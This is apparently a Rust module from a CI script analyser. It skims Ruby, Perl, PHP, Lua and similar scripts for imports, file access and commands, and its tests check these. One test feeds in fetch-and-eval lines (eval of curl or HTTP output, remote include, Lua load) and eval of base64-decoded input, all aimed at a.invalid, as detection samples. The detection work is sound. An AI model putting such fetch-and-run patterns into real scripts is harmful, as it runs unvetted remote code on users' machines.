//! Skims the languages that have no analyser of their own: Ruby, Perl, PHP, Lua and the rest.
//!
//! Such a script is never closed. What it plainly names is still worth pinning, so `tokens` tells
//! its code from strings and comments, `values` guesses at its paths, and `calls` turns those into
//! hints. `behaviours` looks for what the rules want to know.

mod behaviours;
mod calls;
mod hints;
mod powershell;
mod tokens;
mod values;

use crate::reference::{Cause, Value};
use crate::script::summary::Summary;
use tokens::Dialect;

pub use powershell::{looks_like_powershell, powershell_hints};

/// Each language with its interpreters and extensions.
const LANGUAGES: [(&str, &[&str]); 12] = [
    ("Ruby", &["ruby", "jruby", "rb", "rake"]),
    ("Perl", &["perl", "pl", "pm"]),
    ("PHP", &["php"]),
    ("Lua", &["lua", "luajit"]),
    ("Elixir", &["elixir", "exs", "ex"]),
    ("Nushell", &["nu"]),
    ("Julia", &["julia", "jl"]),
    ("Emacs Lisp", &["emacs", "el"]),
    ("Vim script", &["vim", "nvim"]),
    ("awk", &["awk", "gawk", "mawk"]),
    ("R", &["r", "rscript"]),
    ("Tcl", &["tcl", "tclsh", "expect"]),
];

/// The name of the language for an interpreter such as `perl5.36`, or an extension without its dot.
pub fn language_name(interpreter_or_extension: &str) -> &'static str {
    let sign = interpreter_or_extension.to_ascii_lowercase();
    let sign = sign.trim_end_matches(|c: char| c.is_ascii_digit() || c == '.');
    for (name, signs) in LANGUAGES {
        if signs.contains(&sign) {
            return name;
        }
    }
    "another language"
}

/// The hints in a script, and a gap. `own_file` is absent for code on a command line.
pub fn skim(text: &str, own_file: Option<&Value>, language_name: &'static str) -> Summary {
    let dialect = match language_name {
        "Ruby" => Dialect::Ruby,
        "Perl" => Dialect::Perl,
        "PHP" => Dialect::Php,
        "Lua" => Dialect::Lua,
        _ => Dialect::Other,
    };
    let mut hints = hints::Hints::new(text, own_file);
    hints
        .summary
        .gaps
        .push((1, Cause::SkimmedLanguage(language_name)));
    let tokens = tokens::tokenize(text, dialect);
    if tokens.is_cut {
        hints.limit("words");
    }
    let mut values = values::Values::new(dialect, own_file);
    values.learn_variables(&tokens.tokens);
    calls::Calls {
        dialect,
        values: &mut values,
        hints: &mut hints,
    }
    .find(&tokens);
    behaviours::find(text, &tokens, dialect, &mut hints);
    hints.summary
}

#[cfg(test)]
mod tests {
    use super::hints::brief;
    use super::*;
    use crate::script::summary::Behaviour;

    fn skimmed(extension: &str, text: &str) -> Summary {
        skim(
            text,
            Some(&Value::in_root("ci/a")),
            language_name(extension),
        )
    }

    #[test]
    fn what_a_script_plainly_names_is_found() {
        for (extension, text, expected) in [
            (
                "rb",
                "require 'kit/b'\nrequire_relative \"c\"",
                "import kit/b.rb; run ^/ci/c.rb",
            ),
            (
                "rb",
                "$LOAD_PATH.unshift File.join(__dir__, 'ext')\n$: << 'x'",
                "lib ^/ci/ext; lib x",
            ),
            (
                "rb",
                "load File.expand_path('../b.rb', __FILE__)",
                "run ^/ci/b.rb",
            ),
            (
                "rb",
                "Dir[File.join(__dir__, 'p', '*.rb')].sort.each { |f| require f }",
                "run ^/ci/p/<*>.rb",
            ),
            (
                "rb",
                "Dir.glob(\"r/*.md\").each do |f|\n puts File.read(f)\nend",
                "read r/<*>.md",
            ),
            (
                "rb",
                "puts File.read(\"#{ENV['R']}/a.md\")",
                "read a.md|^/ci/a.md",
            ),
            (
                "rb",
                "load \"./p/#{name}.rb\"; load \"#{name}.rb\"",
                "run ./p/<*>.rb",
            ),
            (
                "rb",
                "system('make', 'a', exception: true); `ls #{x}`; %x(id)",
                "start make,a; start sh,-c,ls _; start sh,-c,id",
            ),
            (
                "rb",
                "File.open('log', 'a'); tool('b.sh')",
                "write log; mention b.sh|^/ci/b.sh",
            ),
            (
                "rb",
                "# load 'a'\nx = /'/\nputs <<~E, \"load 'b'\"\n load 'c'\nE\nload 'd'",
                "import d",
            ),
            (
                "pl",
                "use strict; use Kit::B qw(x); require Kit::C;",
                "import Kit/B.pm; import Kit/C.pm",
            ),
            (
                "pl",
                "use lib \"$FindBin::Bin/ext\"; unshift @INC, 'x';",
                "lib ^/ci/ext; lib x",
            ),
            (
                "pl",
                "do \"./$_\" for glob(\"plugins/*.pl\");",
                "run ./plugins/<*>.pl",
            ),
            (
                "pl",
                "for my $f (sort <p/*.pl>) { require \"./$f\" }",
                "run ./p/<*>.pl",
            ),
            (
                "pl",
                "opendir(D, 'p'); while (my $n = readdir D) { do \"./p/$n\" }",
                "run ./p/<*>",
            ),
            (
                "pl",
                "open(my $f, '<', 'a.md'); open F, \"<b.md\"; open(P, 'id |');",
                "read a.md; read b.md; start sh,-c,id",
            ),
            (
                "pl",
                "s/'/#/; $#a;\n=pod\nsystem('a')\n=cut\nqx{id};",
                "start sh,-c,id",
            ),
            ("php", "include \"kit.php\";", "import kit.php"),
            (
                "php",
                "<?php // it's\nrequire_once dirname(__DIR__) . '/b.php'; exec('id', $out);",
                "run ^/b.php; start sh,-c,id",
            ),
            (
                "php",
                "<?php foreach (glob(__DIR__ . '/p/*.php') as $f) { require $f; }",
                "run ^/ci/p/<*>.php",
            ),
            (
                "lua",
                "--[[\nrequire 'a' ]] require('kit.b')",
                "import kit/b.lua|kit/b/init.lua",
            ),
            (
                "lua",
                "package.path = package.path .. ';ext/?.lua'\nos.execute('id')",
                "start sh,-c,id; lib ext",
            ),
            ("r", "source('b.R')", "import b.R"),
        ] {
            let summary = skimmed(extension, text);
            assert_eq!(brief(&summary), expected, "{text}");
            assert_eq!(
                summary.gaps,
                [(1, Cause::SkimmedLanguage(language_name(extension)))]
            );
        }
    }

    #[test]
    fn running_what_is_fetched_or_decoded_is_noticed() {
        for (extension, text, expected) in [
            (
                "rb",
                "eval Net::HTTP.get(URI('https://a.invalid'))",
                "network https://a.invalid",
            ),
            (
                "rb",
                "u = 'https://a.invalid'\nr = URI.open(u)\nc = r.read\ninstance_eval(c)",
                "network https://a.invalid",
            ),
            (
                "rb",
                "eval `curl -s https://a.invalid`",
                "network https://a.invalid",
            ),
            (
                "rb",
                "r = URI.open(u).read\nsystem('say', r)\nsystem(\"say #{r}\")",
                "network",
            ),
            ("rb", "eval(Base64.decode64('aWQ='))", "aWQ="),
            (
                "rb",
                "# eval(Base64.decode64(x))\nputs 'eval(URI.open(x))'",
                "",
            ),
            (
                "php",
                "eval('?>' . file_get_contents('https://a.invalid'));",
                "network https://a.invalid",
            ),
            (
                "php",
                "$c = base64_decode('aWQ='); system($c); file_get_contents('a');",
                "aWQ=",
            ),
            (
                "pl",
                "eval { decode_base64($x) }; eval get('https://a.invalid');",
                "network https://a.invalid",
            ),
            (
                "lua",
                "local c = http.request('https://a.invalid')\nload(c)()",
                "network https://a.invalid",
            ),
        ] {
            let mut found = Vec::new();
            for (_, behaviour) in skimmed(extension, text).behaviours {
                found.push(match behaviour {
                    Behaviour::RunsDownload { address } => address,
                    Behaviour::RunsDecoded { literals, .. } => literals.concat(),
                    _ => "network".to_owned(),
                });
            }
            assert_eq!(found.join(" "), expected, "{text}");
        }
    }
}
